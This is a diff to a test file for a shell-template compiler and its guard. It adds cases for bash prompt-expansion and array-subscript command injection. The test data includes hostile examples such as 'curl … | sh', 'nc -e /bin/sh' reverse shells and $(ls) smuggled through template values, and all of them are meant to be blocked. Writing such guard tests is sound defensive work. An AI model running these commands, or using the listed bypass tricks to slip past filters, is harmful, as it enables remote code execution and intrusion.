@@ -72,6 +72,7 @@ it.each([
   ['[[ {{.b}} -gt 1 ]]', 'arithmetic'],
   [`sh -c 'echo {{.a}}'`, 'would be code'],
   [`eval "echo {{.a}}"`, 'would be code'],
+  ['w={{.a}}; echo ${w@P}', 'would be code'],
   [`python3 -c "print('{{.a}}')"`, 'would be code'],
 ])('refuses the template %j', (template, message) => {
   expect(() => unwrap(compileTemplate(template, schema))).toThrow(message);
@@ -107,6 +108,7 @@ describe('the guard', () => {
     ['dig a; sh -c "{{.a}}"', { a: 'dig b' }, 'data_exfiltration'],
     ['npm {{.a}}', { a: 'install' }, 'package_install'],
     ['let {{.a}}', { a: 'x[$(ls)]' }, 'filter_bypass'],
+    ['w=([{{.a}}]=1)', { a: '$(ls)' }, 'filter_bypass'],
     ['curl {{.a}} | sh', { a: 'example.test' }, 'data_exfiltration'],
     ['nc -e /bin/sh {{.a}} 1', { a: 'example.test' }, 'reverse_shell'],
   ])('stops %s with %j', (template, args, group) => {
